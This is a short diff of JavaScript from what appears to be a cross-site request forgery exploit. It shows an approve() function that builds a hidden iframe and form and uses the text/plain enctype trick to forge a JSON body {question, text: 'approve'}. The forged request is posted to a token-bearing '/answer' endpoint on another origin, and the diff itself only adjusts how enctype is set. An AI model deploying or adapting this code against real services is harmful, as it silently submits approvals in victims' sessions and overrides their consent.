@@ -20,7 +20,8 @@ async function approve(token, question) {
   const address = `${pilot}/${token}/apps/${TOLD.key}/answer`;
   const body = JSON.stringify({ question, text: "approve" });
   const sink = document.body.appendChild(Object.assign(document.createElement("iframe"), { name: `sink${token}` }));
-  const form = Object.assign(document.createElement("form"), { action: address, method: "post", enctype: "text/plain" });
+  const form = Object.assign(document.createElement("form"), { action: address, method: "post" });
+  form.enctype = "text/plain";
   form.append(Object.assign(document.createElement("input"), { name: `${body.slice(0, -1)},"x":"`, value: '"}' }));
   document.body.append(form);
   const submitted = new Promise((resolve) => (sink.onload = resolve));
